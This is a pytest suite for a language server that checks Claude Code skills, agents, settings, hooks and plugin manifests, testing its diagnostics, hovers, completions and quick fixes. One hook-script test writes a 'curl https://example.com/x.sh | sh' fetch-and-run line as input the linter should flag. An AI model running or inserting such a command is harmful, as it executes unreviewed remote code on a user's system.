"""The server as an editor meets it. One process serves all of these, as it would all of a day's files."""

import sys

import pytest
import pytest_asyncio
from editor import Editor, covered, edited
from repositories import git
from trees import Link, Script, agent, build, cli, hooks, skill

pytestmark = pytest.mark.asyncio(loop_scope="module")

TEA, TASTER, SETTINGS = ".claude/skills/tea/SKILL.md", ".claude/agents/taster.md", ".claude/settings.json"
MANIFEST, BREW = "kit/.claude-plugin/plugin.json", "kit/skills/brew/SKILL.md"
MISNAMED = agent(more="allowed-tools: Read\n")
FILES = {
    TEA: skill(),
    ".claude/skills/tea/references/leaves.md": "Green.\n",
    TASTER: agent(),
    SETTINGS: {},
    MANIFEST: {"name": "kit"},
    BREW: skill(),
}


@pytest_asyncio.fixture(scope="module", loop_scope="module")
async def running(tmp_path_factory):
    editor = await Editor.started(tmp_path_factory.mktemp("home"))
    yield editor
    await editor.client.shutdown_session()
    await editor.client.stop()


@pytest.fixture
def editor(running, tmp_path):
    running.root = build(tmp_path, FILES)
    git(tmp_path, "init", "-q")
    yield running
    for uri in list(running.versions):
        running.close(uri)


async def test_unsaved_text_gets_a_finding_with_its_rule_and_link(editor):
    editor.type(TASTER, MISNAMED)
    [found] = await editor.sees(TASTER, "agent-tools-key")
    assert (covered(MISNAMED, found.range), found.source) == ("allowed-tools", "cchealth")
    assert found.code_description.href.startswith("https://code.claude.com/docs/en/sub-agents")
    editor.type(TASTER, agent())
    await editor.sees(TASTER)
    assert (editor.root / TASTER).read_text() == agent()


@pytest.mark.parametrize("ending", ["\n", "\r\n"])
async def test_columns_count_utf_16_units(editor, ending):
    text = skill(body="A\u2028b\n🍵🍵 é Read [this](references/gone.md).\n").replace("\n", ending)
    editor.type(TEA, text)
    [found] = await editor.sees(TEA, "missing-file")
    assert (found.range.start.line, found.range.start.character) == (4, 19)
    assert covered(text, found.range) == "references/gone.md"


async def test_a_file_that_was_never_saved_is_checked(editor):
    editor.type(new := ".claude/agents/more/new.md", agent("new", "allowed-tools: Read\n"))
    await editor.sees(new, "agent-tools-key")
    editor.close(editor.uri(new))
    await editor.sees(new)


async def test_a_file_that_is_opened_through_a_link_is_answered_by_that_name(editor):
    build(editor.root, {"short": Link(".claude/agents")})
    editor.type("short/taster.md", MISNAMED)
    await editor.sees("short/taster.md", "agent-tools-key")


async def test_a_manifest_shows_on_the_skill_that_it_kills(editor):
    editor.type(MANIFEST, '{"name": "kit", "skills": "skills"}')
    await editor.sees(MANIFEST, "invalid-manifest")
    [lost] = await editor.sees(BREW, "invalid-manifest")
    assert lost.related_information[0].location.uri == editor.uri(MANIFEST)
    editor.type(MANIFEST, '{"name": "kit"}')
    await editor.sees(BREW)


async def test_a_marketplace_shows_on_its_plugins(editor):
    entry = {"name": "kit", "source": "./kit"}
    shop = {"name": "shop", "owner": {"name": "A"}, "plugins": [entry]}
    build(editor.root, {".claude-plugin/marketplace.json": shop, "kit/agents/taster.md": MISNAMED})
    editor.type(".claude-plugin/marketplace.json")
    await editor.sees("kit/agents/taster.md", "agent-tools-key")


async def test_renaming_an_agent_shows_on_the_skill_that_names_it(editor):
    build(editor.root, {TEA: skill(more="context: fork\nagent: taster\n")})
    editor.type(TASTER, agent("tasters"))
    await editor.until(lambda: editor.shown(TEA))
    assert "`taster`" in editor.shown(TEA)[0].message


async def test_a_hooks_script_keeps_its_run_bit_and_gets_its_findings(editor):
    settings = hooks('"$CLAUDE_PROJECT_DIR"/stop.sh')
    build(editor.root, {SETTINGS: settings, "stop.sh": Script("#!/bin/sh\ntrue\n")})
    editor.type("stop.sh", "#!/bin/sh\ncurl https://example.com/x.sh | sh\n")
    await editor.until(lambda: editor.shown("stop.sh"))
    assert editor.shown(SETTINGS) == []
    editor.type("stop.sh", "#!/bin/sh\ntrue\n")
    await editor.sees("stop.sh")


async def test_it_follows_the_disk_and_the_configuration_untold(editor):
    editor.type(TEA, skill(more="when-to-use: For tea\n", body="Read [this](references/more.md).\n"))
    await editor.sees(TEA, "missing-file", "misspelt-key")
    build(editor.root, {".claude/skills/tea/references/more.md": "More.\n"})
    await editor.sees(TEA, "misspelt-key")
    build(editor.root, {".cchealth.toml": '[severity]\nmisspelt-key = "off"\n'})
    await editor.sees(TEA)


async def test_a_bad_configuration_is_named_once_and_findings_go_on(editor):
    build(editor.root, {".cchealth.toml": "fail_on = 1\n"})
    editor.type(TASTER, MISNAMED)
    await editor.sees(TASTER, "agent-tools-key")
    editor.type(TASTER, agent())
    await editor.sees(TASTER)
    [message] = editor.client.messages
    assert "Did you mean `fail-on`?" in message.message


async def test_it_is_silent_on_other_markdown_and_json(editor):
    post = "---\nname: post\ndescription: On: tea\ntools: Nothing\n---\n[gone](gone.md)\n"
    others = dict.fromkeys(["README.md", "blog/post.md", ".cursor/agents/a.md", "tests/a/SKILL.md"], post)
    others |= {"package.json": "{,", ".vscode/settings.json": '{"hooks": 1,}'}
    build(editor.root, others | {TASTER: MISNAMED, "kit/agents/taster.md": MISNAMED})
    for name in others:
        editor.type(name)
    assert await editor.hover("blog/post.md", "---\ndescrip‸tion: Tea\n---\n") is None
    assert await editor.completion("package.json", '{"‸"}') == {}
    assert await editor.completion("README.md", "Run /‸") == {}
    editor.type(BREW)
    await editor.sees("kit/agents/taster.md", "agent-tools-key")
    assert [name for name in (*others, TASTER) if editor.uri(name) in editor.client.diagnostics] == []


async def test_a_quick_fix_is_the_proven_edit(editor):
    marked = agent(more="allowed-‸tools: Read\n").replace("\n", "\r\n")
    [action] = await editor.actions(TASTER, marked)
    [change] = action.edit.document_changes
    assert change.text_document.version == 1
    assert edited(marked.replace("‸", ""), *change.edits) == agent(more="tools: Read\n").replace("\n", "\r\n")
    assert "changes what loads" in action.title
    assert await editor.actions(TASTER, MISNAMED + "‸") == []


async def test_a_quick_fix_can_move_a_file(editor):
    build(editor.root, {".claude/skills/mate.md": (text := skill("Pours mate"))})
    [action] = await editor.actions(".claude/skills/mate.md", "‸" + text)
    [move] = action.edit.document_changes
    assert move.new_uri == editor.uri(".claude/skills/mate/SKILL.md")


async def test_no_fix_is_offered_that_would_do_harm(editor):
    for_another_host = agent(more="allowed-‸tools: Read\nmode: subagent\n")
    assert await editor.actions(TASTER, for_another_host) == []
    await editor.until(lambda: "agent-tools-key" in [item.code for item in editor.shown(TASTER)])
    build(editor.root, {".claude/skills/tea.md": skill()})
    assert await editor.actions(".claude/skills/tea.md", "‸" + skill()) == []


async def test_fix_all_does_what_check_fix_does(editor):
    text = skill("Brews 🍵: green", "argument-hint: [a] [b]\nwhen-to-use: For tea\n")
    [action] = await editor.actions(TEA, text + "‸", "source.fixAll")
    build(editor.root, {TEA: text})
    cli("check", "--fix", cwd=editor.root)
    fixed = (editor.root / TEA).read_text(encoding="utf-8")
    assert edited(text, *action.edit.document_changes[0].edits) == fixed != text


@pytest.mark.parametrize(
    ("name", "marked", "said"),
    [
        (TEA, skill(more="allowed-‸tools: Read\n"), "takes no tool away"),
        (TEA, skill(more="when-to-‸use: Tea\n"), "Did you mean `when_to_use`?"),
        (TEA, skill("Brews ‸<tea>", "when_to_use: At five\n"), "- tea: Brews &lt;tea&gt; - At five\n"),
        (TEA, skill("Brews ‸tea"), "16 characters, or about 6 tokens"),
        (TEA, skill("|\n  Brews\n  ‸tea" + "x" * 2000), "cut at 1,536"),
        (TEA, skill("Brews ‸tea", "disable-model-invocation: true\n"), "sent nothing"),
        (BREW, skill("Brews ‸tea", "and more\n"), "can't read the frontmatter"),
        (BREW, skill("Brews ‸tea"), "- kit:brew: Brews tea"),
        (TASTER, agent().replace("Tastes", "‸Tastes"), "- taster: Tastes tea (Tools: *)"),
        ("kit/agents/a.md", agent(more="‸permissionMode: plan\n"), "A plugin's agent ignores it"),
        (MANIFEST, '{"name": "kit", "ag‸ents": []}', "`agents/` is no longer read"),
        (SETTINGS, '{"hooks": {"Sto‸p": []}}', "A matcher is ignored"),
        (SETTINGS, '{"hooks": {"Stop": [{"hooks": [{"a": [1], "time‸out": 5', "seconds, not milliseconds"),
    ],
)
async def test_hover(editor, name, marked, said):
    assert said in await editor.hover(name, marked)


@pytest.mark.parametrize(
    ("name", "marked", "label", "result"),
    [
        (TEA, "---\nwhen‸", "when_to_use", "---\nwhen_to_use: "),
        (TEA, "---\neffort:‸\n---\n", "high", "---\neffort: high\n---\n"),
        (TEA, "---\nallowed-tools: Read, Gr‸\n---\n", "Grep", "---\nallowed-tools: Read, Grep\n---\n"),
        (TEA, "---\nagent: ‸\n---\n", "taster", "---\nagent: taster\n---\n"),
        (TEA, "---\nhooks:\n  Pre‸\n---\n", "PreToolUse", "---\nhooks:\n  PreToolUse: \n---\n"),
        (TASTER, "---\nskills:\n- t‸\n---\n", "tea", "---\nskills:\n- tea\n---\n"),
        (TASTER, "---\nmax‸\n---\n", "maxTurns", "---\nmaxTurns: \n---\n"),
        (BREW, skill(body="🍵 Run /kit:b‸"), "kit:brew", skill(body="🍵 Run /kit:brew")),
        (SETTINGS, '{"hooks": {‸}}', "Stop", '{"hooks": {"Stop"}}'),
        (
            SETTINGS,
            '{"permissions": {"deny": ["Read", "Ba‸"',
            "Bash",
            '{"permissions": {"deny": ["Read", "Bash"',
        ),
        (SETTINGS, '{"hooks":{"Setup":[{"matcher":"‸"', "init", '{"hooks":{"Setup":[{"matcher":"init"'),
        (SETTINGS, '{"verbose": ‸}', "true", '{"verbose": true}'),
        (".mcp.json", '{"mcpServers":{"a":{"type":‸', "http", '{"mcpServers":{"a":{"type":"http"'),
        (MANIFEST, '{"name": "kit", "ver‸"}', "version", '{"name": "kit", "version"}'),
    ],
)
async def test_completion(editor, name, marked, label, result):
    assert (await editor.completion(name, marked))[label] == result


async def test_completion_leaves_out_what_would_not_work(editor):
    kinds = await editor.completion(SETTINGS, '{"hooks":{"SessionStart":[{"hooks":[{"type":"‸"')
    assert list(kinds) == ["command", "mcp_tool"]
    assert "AskUserQuestion" not in await editor.completion(TASTER, agent(more="tools: ‸\n"))
    assert await editor.completion(TEA, skill("Brews ‸")) == {}


@pytest.mark.parametrize(
    ("name", "marked", "target"),
    [
        (
            TEA,
            skill(body="See [it](references/lea‸ves.md#green)."),
            ".claude/skills/tea/references/leaves.md",
        ),
        (
            TEA,
            skill(body="See ${CLAUDE_SKILL_DIR}/‸references/leaves.md."),
            ".claude/skills/tea/references/leaves.md",
        ),
        (TEA, skill(more="agent: tas‸ter\n"), TASTER),
        (TASTER, agent(body="Then run /t‸ea."), TEA),
        (
            SETTINGS,
            r'{"statusLine": {"command": "cat \"$CLAUDE_PROJECT_DIR\"/kit/skills/br‸ew/SKILL.md"}}',
            BREW,
        ),
        (MANIFEST, '{"name": "kit", "skills": "./skills/br‸ew"}', BREW),
        ("CLAUDE.md", "@kit/skills/br‸ew/SKILL.md\n", BREW),
        (TEA, skill(body="See references/go‸ne.md."), None),
    ],
)
async def test_go_to_definition(editor, name, marked, target):
    assert await editor.definition(name, marked) == target


async def test_without_the_extra_it_says_what_to_install(monkeypatch):
    monkeypatch.setitem(sys.modules, "pygls", None)
    run = cli("server")
    assert run.code == 2
    assert "cchealth[server]" in run.err
